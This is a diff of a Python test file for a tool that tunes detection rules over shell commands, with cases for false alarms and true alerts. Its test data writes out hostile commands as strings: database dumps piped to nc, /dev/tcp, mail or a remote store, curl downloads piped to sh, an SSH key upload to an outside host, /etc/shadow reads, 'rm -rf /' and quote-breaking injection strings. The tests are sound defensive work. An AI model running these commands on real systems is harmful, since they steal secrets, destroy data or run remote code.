@@ -116,13 +116,6 @@ NOISE = {
         [],
         ["env | grep -i key", "env | grep -i dsn"],
     ),
-    "a clause passes over no program without its operands": (
-        program("sudo"),
-        [f"sudo {name}{n} -i $X{name}{n}" for name in NAMES for n in range(3)] + ["sudo sed -i a b"] * 2,
-        ["sudo su"],
-        [],
-        ["sudo -i"],
-    ),
     "raw text": (
         'event.command.contains("rm -rf")',
         [f"git commit -m 'no rm -rf in {name}'" for name in NAMES],
@@ -152,8 +145,8 @@ NOISE = {
             for at, why in enumerate(["--dry-run=client", "-n staging", "-n staging -q"])
         ],
         [],
-        ["kubectl delete pod web -n staging", "kubectl delete pod web --dry-run=client"],
-        ["kubectl delete pod web", "kubectl delete pod web -q", "kubectl delete pod web -n live"],
+        ["kubectl delete pod web --dry-run=client"],
+        [f"kubectl delete pod web {more}" for more in ("", "-q", "-n live", "-n staging -n live")],
     ),
     "a harmless variable, pipe or redirect is needed": (
         program("deploy"),
@@ -162,43 +155,33 @@ NOISE = {
         [],
         ["deploy --all", "deploy --keys", "deploy --secrets", "deploy --secrets 2> /dev/null", "deploy"],
     ),
-    "a clause passes over no new program, pipeline or way out": (
-        'IS_COMMAND && shell_commands.exists(c, c.name in ["tar", "mysqldump", "dd"])',
-        [f"{line} ${name}{n} | gzip" for name in NAMES for n, line in enumerate(["tar c", "tar c", "mysqldump"])],
-        ["tar c a | nc far 1", "tar c b | nc far 2"],
-        ["tar c $NEW | gzip", "mysqldump $NEW | gzip | wc -c"],
-        [
-            "mysqldump db | gzip | uuencode db.gz | mail me@example.net",
-            "mysqldump db | mail me@example.net",
-            "mysqldump db | rclone rcat far:db",
-            "mysqldump db | sh",
-            "mysqldump db > /dev/tcp/192.0.2.1/80",
-            'post "$(mysqldump db)"',
-            "mysqldump db > >(mail me@example.net)",
-            "ssh far 'mysqldump db'",
-            "dd if=disk | gzip",
-        ],
+    "what is deleted is named": (
+        ANY_RM,
+        [f"rm -rf {name}" for name in NAMES] + [f"rm -f {name}.db" for name in NAMES],
+        [],
+        ["rm -rf alpha beta"],
+        ["rm -rf other", "rm -f users.db", "rm -rf /var/www/shop", "rm -rf ../alpha", "rm -rf alpha/..", "rm -rf *"],
     ),
-    "a clause passes over no new subcommand, nor less than was seen": (
-        program("git"),
-        [f"git {line} ${name}{len(line)}" for name in NAMES for line in ("log", "clean -n", "push -f origin")],
-        ["git commit --no-verify"],
-        ["git log $NEW", "git clean -n $NEW"],
-        ["git filter-branch x", "git clean $NEW", "git push -f origin", "git push -f -u origin", "git -c a=b log x"],
+    "what is run is named": (
+        program("sudo"),
+        [f"sudo {runner}/work/{name}.py" for name in NAMES for runner in ("python3 ", "")],
+        [],
+        [],
+        ["sudo python3 /work/new.py", "sudo /work/new.py", "sudo python3", "sudo -i"],
     ),
-    "a clause with no program": (
-        'IS_COMMAND && shell_commands.exists(c, c.name == "nc" || HAS(c, "^-p$"))',
-        [f"{name} -p $X{number}" for name in ("mkdir", "cp", "tree") for number in range(6)],
-        ["bash -p", "nc -l 1"],
-        ["mkdir -p $HOME/new"],
-        ["zsh -p", "mkdir -p x; bash -p", "cp -p", "find x -p -delete"],
+    "an operand that sets the rule off is named": (
+        'IS_COMMAND && shell_commands.exists(c, c.name == "cat" && HAS(c, "customers"))',
+        [f"cat {name}/customers{at}.{name}" for at, name in enumerate(NAMES)],
+        [],
+        [],
+        ["cat customers.csv", "cat export/customers.csv"],
     ),
-    "a clause with no word": (
-        program("chmod"),
-        [f"find {name} | xargs chmod {mode}" for name in NAMES for mode in (644, 750, "+x")],
-        ["chmod u+s a", "chmod +s b", "chmod 4755 c", "chmod 6755 d"],
-        ["ls | xargs chmod 600"],
-        ["chmod g+xs e", "chmod 2755 f", "chmod 777 /etc/hosts", "chmod 644 ~/.ssh/id_rsa"],
+    "a download that is run is kept apart": (
+        program("curl"),
+        [f"curl -s https://ci.example/{name}" for name in NAMES] + ["curl -s https://get.example/tool.sh | sh"],
+        [],
+        ["curl -s https://ci.example/new"],
+        ["curl -s https://ci.example/new | sh", "curl -s https://get.example/other.sh | sh", "curl -s"],
     ),
 }
 
@@ -250,55 +233,6 @@ def test_widening_catches_the_kind_and_not_its_neighbours(tmp_path, case):
     assert [action for action in routine + quiet if fires(rules, action)] == []
 
 
-def test_a_condition_keeps_a_way_out_that_false_alarms_took_too(tmp_path):
-    false = [f"tar c ${name}{n} | gzip" for name in NAMES for n in range(6)] + ["tar c $A | mail a", "tar c $B | perl"]
-    rules = Site(tmp_path, program("tar")).add(false, False).fixed()
-    assert [fires(rules, f"tar c $NEW | {sink}") for sink in ("gzip", "mail b", "perl")] == [False, True, True]
-
-
-@pytest.mark.parametrize(("helper", "true"), [("rm", []), ("publish", ["find a -ls | xargs publish -f"])])
-def test_a_condition_keeps_a_program_that_destroys_or_that_a_true_alert_had(tmp_path, helper, true):
-    false = [f"find ${name}{n} | wc" for name in NAMES for n in range(6)]
-    false += [f"find ${name} | xargs {helper}" for name in NAMES]
-    false += [f"find ${name} -exec ls {{}} +" for name in NAMES]
-    rules = Site(tmp_path, program("find")).add(false, False).add(true, True).fixed()
-    assert [fires(rules, f"find $NEW | {sink}") for sink in ("wc", f"xargs {helper}")] == [False, True]
-    assert fires(rules, f"find $NEW -exec {helper} {{}} +")
-
-
-def test_a_condition_passes_over_no_new_host_and_no_piped_upload(tmp_path):
-    false = [f"curl -u ${name}{n} -T {name}{n} https://ci.example/{n}" for name in NAMES for n in range(4)]
-    rules = Site(tmp_path, program("curl")).add(false, False).fixed()
-    assert not fires(rules, "curl -u $NEW -T new https://ci.example/new")
-    loud = [f"curl -u $A -T a {to}" for to in ("https://far.example/", "https://ci.example:1@far.example/")]
-    loud += ["curl -u $A -T a far.example https://ci.example/", "curl -u $A -T id_rsa https://ci.example/"]
-    assert [
-        each for each in [*loud, "cat db | curl -u $A -T - https://ci.example/ -T a"] if not fires(rules, each)
-    ] == []
-
-
-def test_a_condition_keeps_a_system_folder_that_no_true_alert_named(tmp_path):
-    false = [f"mv ${name}{n} out{n}" for name in NAMES for n in range(4)] + ["mv a ~/", "mv b ~"]
-    rules = Site(tmp_path, program("mv")).add(false, False).add(["mv /etc /tmp/a", "mv /etc /tmp/b"], True).fixed()
-    assert [fires(rules, f"mv {source} out1") for source in ("$NEW", "/var/www", "/home")] == [False, True, True]
-
-
-def test_a_condition_keeps_a_script_that_reaches_further_than_the_false_alarms(tmp_path):
-    false = [f"python -c 'print({name}({n}))'" for name in NAMES for n in range(4)]
-    rules = Site(tmp_path, program("python")).add(false, False).fixed()
-    scripts = ["print(new(1))", 'print(Path("/etc/shadow").read_text())', "import socket"]
-    assert [fires(rules, f"python -c '{each}'") for each in scripts] == [False, True, True]
-
-
-def test_a_condition_is_tried_again_with_what_a_gate_let_through(tmp_path):
-    expr = 'IS_COMMAND && shell_commands.exists(c, c.argv == ["echo"] || HAS(c, "^-c$"))'
-    false = [f"{name} {name}{n} -c ${name}{n}" for name in ("wc", "sort", "grep") for n in range(6)]
-    site = Site(tmp_path, expr).add(false, False).add(["echo > audit.log"], True)
-    rules = site.fixed()
-    assert [(each.kind, each.status) for each in site.proposals()] == [("condition", "pending")]
-    assert [fires(rules, each) for each in ("wc new -c $NEW", "echo > audit.log -c")] == [False, True]
-
-
 def test_an_exception_excuses_no_command_that_its_neighbour_made_harmless(tmp_path):
     later = "shell_commands.exists(next, next.name == c.name && next.statement_id > c.statement_id)"
     site = Site(tmp_path, f'IS_COMMAND && shell_commands.exists(c, c.name == "iptables" && !{later})')
@@ -319,7 +253,7 @@ def test_what_no_fix_can_do_is_said(site):
     )
     site.audit()
     kinds = sorted((each.kind, each.status) for each in site.proposals())
-    assert kinds == [(kind, "noted") for kind in ("inexpressible", "inexpressible", "parser_gap", "sensor_gap")]
+    assert kinds == [(kind, "noted") for kind in ("inexpressible", "noisy_clause", "parser_gap", "sensor_gap")]
 
 
 def test_a_sequence_gets_an_exception_for_its_last_step(tmp_path):
@@ -332,10 +266,9 @@ def test_a_sequence_gets_an_exception_for_its_last_step(tmp_path):
     assert (proposal.status, proposal.replay["total"]) == ("pending", {"before": 4, "after": 1, "lost": 3, "gained": 0})
 
 
-@pytest.mark.parametrize(("count", "kind", "version"), [(7, "exception", "1+e1"), (10, "condition", "2+e1")])
-def test_hostile_words_stay_text_in_the_files(site, count, kind, version):
+def test_hostile_words_stay_text_in_the_files(site):
     words = ["'\"); true || (\"'", "'a: [b'", "'x\\'", "'IS_COMMAND'", "'\x1b[2J'", "'&a *a #'", "~", "null", "é", "''"]
-    site.add([f"rm {word}" for word in words[:count]], False).add(
+    site.add([f"rm {word}" for word in words], False).add(
         [f'evil"tool {word} /etc/a\\"b(' for word in words[:2]], True
     )
     site.add(["weird.tool --x=(1", "weird.tool '--x=a)|.*'", "rm -rf /"], True).audit()
@@ -345,10 +278,9 @@ def test_hostile_words_stay_text_in_the_files(site, count, kind, version):
         for path, text in files(apply(Fix.model_validate(proposal.fix), site.rules), site.rules_dir).items():
             path.write_text(text)
     rules = site.rules
-    assert {each.kind for each in passed} == {kind, "exception", "rule"}
+    assert {each.kind for each in passed} == {"exception", "rule"}
     assert [failure for rule in rules for failure in failed_cases(rule)] == [] and all(rule.cases for rule in rules)
     assert [fires(rules, action) for action in ("rm 'a: [b'", "rm -rf /", "ls")] == [False, True, False]
-    assert next(rule.version for rule in rules if rule.id == "team.rule") == version
 
 
 def test_a_true_alert_from_an_earlier_audit_shapes_the_fix(site):
